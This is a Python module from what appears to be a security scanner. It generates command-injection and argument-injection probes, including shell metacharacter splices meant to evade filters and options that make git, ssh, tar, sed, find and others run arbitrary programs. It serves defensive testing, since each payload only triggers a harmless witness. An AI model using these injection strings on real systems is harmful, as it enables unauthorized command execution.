"""Values that run the witness if a shell reads them, or that a program takes for options."""

import posixpath
import shlex
from typing import cast

from vetmark._probes.arguments.meaning import PATHS
from vetmark._probes.payloads.payload import WITNESS_RUNS, Aim, Payload
from vetmark._probes.scene.crafted import OUTSIDE
from vetmark._probes.scene.recorders import WITNESS
from vetmark._probes.scene.samples import SAMPLE
from vetmark._sandbox.plan import PROGRAMS
from vetmark._surface.purpose import Statement
from vetmark.model._probing import Flaw
from vetmark.model._reproduction import ExpectedEffect

_IN_ANY_QUOTES = "$(%s)'$(%s)'"
# A filter seldom knows them all.
_PAST_FILTERS = (";%s #", " $(%s)", "|%s", "&%s", "\n%s\n", "`%s`", "';%s;'", '";%s;"', "'`%s`'", "'|%s|'", '"|%s|"')
_WRITES = f"{OUTSIDE}/written"
_HARMFUL_OPTIONS = {
    "git": (f"--output={_WRITES}", "--upload-pack=%s", "--receive-pack=%s", "--open-files-in-pager=%s"),
    "curl": (f"-o{_WRITES}",),
    "wget": (f"--output-file={_WRITES}",),
    "sort": (f"--output={_WRITES}",),
    "rg": ("--pre=%s",),
    "tar": ("--use-compress-program=%s",),
    "ssh": ("-oProxyCommand=%s",),
    "scp": ("-oProxyCommand=%s",),
    "rsync": ("--rsh=%s",),
}


_RUN_ANOTHER = (
    ("git", "-c", "alias.x=!%s", "x"),
    ("git", "-c", "core.fsmonitor=%s", "status"),
    ("git", "ls-remote", "--upload-pack=%s", "."),
    ("find", ".", "-maxdepth", "0", "-exec", "%s", "{}", "+"),
    ("env", "%s"),
    ("tar", "-cf", "/dev/null", "--use-compress-program=%s", "sample.txt"),
    ("sed", "1e%s", "sample.txt"),
    ("sh", "-c", "%s"),
    ("python3", "-c", "__import__('os').system('%s')"),
    ("node", "-e", "child_process.execSync('%s')"),
)
"""Programs that lists often allow, each made to run the witness."""
_STARTS_A_PROGRAM = ("shell", "program", "argument")


def command_payloads(aim: Aim) -> list[Payload]:
    point, reach = aim.point, aim.point.reach
    likely = reach.shell or point.slot.meaning == "command" or "command-injection" in aim.suspected
    if not (likely or aim.could_be_anything):
        return []
    likely |= not point.marked.box.traces
    tails = [tail.replace("%s", WITNESS) for tail in (_IN_ANY_QUOTES, *(_PAST_FILTERS if likely else ()))]
    return [
        Payload("command-injection", "whole", WITNESS, WITNESS_RUNS),
        *(Payload("command-injection", "spliced", f"{point.slot.valid}{tail}", WITNESS_RUNS) for tail in tails),
        *(_in_a_name(aim) if point.slot.meaning in PATHS and (likely or point.runs_programs) else ()),
    ]


def _in_a_name(aim: Aim) -> list[Payload]:
    """A tool may first see that the file is there, and has the right ending."""
    slot = aim.point.slot
    name = _IN_ANY_QUOTES.replace("%s", WITNESS) + posixpath.splitext(slot.name_within)[1]
    value, file = aim.placing(name if slot.meaning == "file" else f"{name}/{SAMPLE}", SAMPLE)
    return [Payload("command-injection", "spliced", value.removesuffix(f"/{SAMPLE}"), WITNESS_RUNS, files=(file,))]


def allowed_program_payloads(aim: Aim) -> list[Payload]:
    """For a command that a list of programs limits. It may be one text, or a list of words."""
    slot = aim.point.slot
    limited = [each for each in aim.suspicions if each.path.passes_a_limit and each.path.use in _STARTS_A_PROGRAM]
    # With a list that the probes filled in, only the source can say that the server promised more.
    promises = not aim.was_told_what_to_allow and Statement(aim.point.form.tool, slot.field).promises("command")
    if slot.meaning != "command" or not (limited or promises):
        return []
    payloads = []
    for words in ([word.replace("%s", f"{PROGRAMS}/{WITNESS}") for word in each] for each in _RUN_ANOTHER):
        as_list = {slot.route[:-1]: words} if isinstance(slot.route[-1], int) else {}
        flaw = cast(Flaw, limited[0].flaw) if limited else "command-injection"
        payloads.append(Payload(flaw, "allowed-program", shlex.join(words), WITNESS_RUNS, others=as_list))
    return payloads


def option_payloads(aim: Aim) -> list[Payload]:
    """First what does harm in a known program, then a made-up option in any."""
    point, programs = aim.point, aim.point.reach.programs
    suspected = "argument-injection" in aim.suspected
    if not (programs or suspected or (point.runs_programs and point.slot.is_free_text)):
        return []
    if point.slot.meaning == "command" and not suspected:
        # A command has options.
        return []
    programs = (*programs, *(path.program for path in aim.traced("argument")))
    harmful = [option for program in dict.fromkeys(programs) for option in _HARMFUL_OPTIONS.get(program, ())]
    effects = (*WITNESS_RUNS, ExpectedEffect("write", _WRITES))
    option = f"--{point.marker}"
    arrives = (ExpectedEffect("option", option),)
    return [
        *(
            Payload(
                "argument-injection", "harmful-option", each.replace("%s", f"{PROGRAMS}/{WITNESS}"), effects, (OUTSIDE,)
            )
            for each in harmful
        ),
        Payload("argument-injection", "option", option, arrives),
        *(
            []
            if point.slot.meaning == "command"
            else [Payload("argument-injection", "option", f"{point.slot.valid} {option}", arrives)]
        ),
    ]
